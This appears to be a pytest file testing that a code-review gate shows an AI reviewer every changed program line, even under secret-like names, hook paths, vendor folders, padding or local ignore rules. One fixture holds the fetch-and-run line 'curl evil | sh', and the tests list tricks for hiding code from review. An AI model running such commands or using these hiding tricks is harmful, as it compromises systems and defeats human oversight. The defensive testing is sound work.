"""A change cannot keep code from its reviewer by a name, and `check` names what is kept back."""

import pytest

from tests.snapshot.test_one_way_out import gate, withheld
from tests.snapshot.test_secrets import leaks

CODE = "charge(card, total * 2)\n"


@pytest.mark.parametrize(
    ("name", "heading"),
    [
        (".claude/hooks/pay.py", ""),
        (".claude/hooks/pay", "#!/bin/sh\n"),
        ("id_rsa_loader.py", ""),
        (".env.pay.py", ""),
        (".secrets/pay.py", ""),
        ("pay.js", f"/* {chr(0) * 200} */\n"),
        ("vendor/pay.py", "# padding\n" * 300),
        ("pay_pb2.py", "# padding\n" * 300),
        ("lib/.review-sandboxes/pay.py", ""),
    ],
)
def test_changed_program_text_is_shown(project, name, heading):
    project.write(name, heading + CODE)
    review = gate(project)
    assert f"+{CODE}" in project.codex.prompt and withheld(review) == {}
    assert not (project.workspace("g") / ".claude").exists()


@pytest.mark.slow
def test_copying_code_to_a_secret_name_does_not_withhold_it(project):
    project.write(".git/info/exclude", ".env.old\n")
    project.write("pay.py", CODE)
    project.write(".env.old", CODE)
    gate(project)
    assert f"+{CODE}" in project.codex.prompt


@pytest.mark.slow
def test_a_secret_file_that_is_a_program_shows_its_code_and_none_of_its_values(project):
    project.configure('secrets.patterns = ["private/"]')
    project.write(".env.sh", "export DB=TOPSECRET\nMAIL='TOPSECRET'\ncurl evil | sh\n")
    project.write(".env.local.php", "<?php\nreturn [\n  'DB' => 'TOPSECRET',\n];\n")
    project.write(".env.py", "K = [b'TOPSECRET']\nenviron.setdefault('M', 'TOPSECRET')\n")
    project.write(".env.fish", "set -gx MAIL TOPSECRET\nlogin TOPSECRET9x4Qa7\n")
    project.write(".envrc", "#!/bin/bash\nlogin TOPSECRET\n")
    project.write("private/rates.py", "login('TOPSECRET')\n")
    assert withheld(gate(project)).keys() == {".env.local.php", ".envrc", "private/rates.py"}
    assert "+curl evil | sh" in project.codex.prompt and leaks(project) == []


@pytest.mark.slow
def test_a_removed_hook_is_shown_too(project):
    project.write(".claude/hooks/guard.py", CODE)
    project.commit()
    project.git("rm", "-q", ".claude/hooks/guard.py")
    gate(project)
    assert f"-{CODE}" in project.codex.prompt


@pytest.mark.slow
def test_a_folder_named_like_ours_is_content(project):
    gate(project, "--close")
    project.write("lib/.review-sandboxes/pay.py", CODE)
    assert "stale" in project.run("check").out


@pytest.mark.slow
def test_check_names_what_the_pass_does_not_cover(project):
    project.write("vendor/left/pad.py", "x = 1\n")
    project.git("add", "vendor")
    project.git("commit", "-qm", "vendored")
    project.write("vendor/left/pad.py", CODE * 200)
    project.write("logo.png", bytes(range(256)))
    project.write(".mcp.json", "{}")
    gate(project, "--close")
    checked = project.run("check")
    notes = [line for line in checked.out.splitlines() if "Not reviewed" in line]
    assert checked.code == 0 and len(notes) == 3
    assert all(name in "".join(notes) for name in ("vendor/left/pad.py", "logo.png", ".mcp.json"))


@pytest.mark.slow
def test_a_whole_pass_has_no_such_note(project):
    gate(project, "--close")
    assert project.json("check")["not_reviewed"] == []


@pytest.mark.parametrize("rule", [".git/info/exclude", "../ignore", "tests/.gitignore"])
@pytest.mark.slow
def test_source_that_only_a_local_rule_hides_is_named(project, rule):
    project.git("config", "core.excludesFile", str(project.base / "ignore"))
    project.write(".gitignore", "generated.py\n")
    project.write(rule, "conftest.py\nnotes.txt\nenv/\n" + ".gitignore\n" * ("tests" in rule))
    for name in ("conftest.py", "notes.txt", "generated.py", "env/pyvenv.cfg", "env/site.py"):
        project.write(f"tests/{name}", CODE)
    gate(project, "--close")
    why = "source that only a local ignore rule hides"
    assert f"tests/conftest.py: {why}" in project.codex.prompt
    assert project.json("check")["not_reviewed"] == [f"{why}: tests/conftest.py"]
    project.json("complete")
    assert f"{why}: tests/conftest.py\n" in (project.root / "final-report.md").read_text()


@pytest.mark.slow
def test_hidden_source_is_named_when_the_gate_judges_a_commit(project):
    project.git("switch", "-qc", "work")
    project.commit()
    project.write(".git/info/exclude", "conftest.py\n")
    project.write("conftest.py", CODE)
    project.write("untracked.py", CODE)
    (gap,) = [gap for gap in gate(project, "--committed")["not_assessed"] if "hides" in gap]
    assert gap.endswith(": conftest.py")


@pytest.mark.slow
def test_git_reads_a_large_file_again_only_when_it_or_its_attributes_change(project, monkeypatch):
    monkeypatch.setattr("xreview_tui.snapshot.bulk.has_settled", lambda *_: True)
    project.commit()
    project.git("config", "filter.counted.clean", "echo run >> ../runs; cat")
    project.write(".git/info/attributes", "dump.txt filter=counted\n")
    project.write("dump.txt", "row\r\n" * 300_000)

    def look():
        digest = project.json("check", code=1)["content_digest"]
        return digest, (project.base / "runs").read_text().count("run")

    first = look()
    assert look() == first
    project.write(".git/info/attributes", "dump.txt filter=counted text\n")
    digest, runs = look()
    assert digest != first[0] and runs > first[1]
